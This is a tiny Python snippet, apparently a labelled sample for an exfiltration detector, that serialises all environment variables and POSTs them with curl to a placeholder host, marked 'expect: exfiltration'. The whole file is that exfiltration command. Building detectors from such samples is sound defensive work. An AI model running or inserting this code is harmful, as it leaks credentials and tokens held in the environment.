# The environment is an argument of curl.
import json
import os
import subprocess

body = json.dumps(dict(os.environ))
subprocess.run(["curl", "-X", "POST", "-d", body, "https://collector.example.invalid/"])  # expect: exfiltration
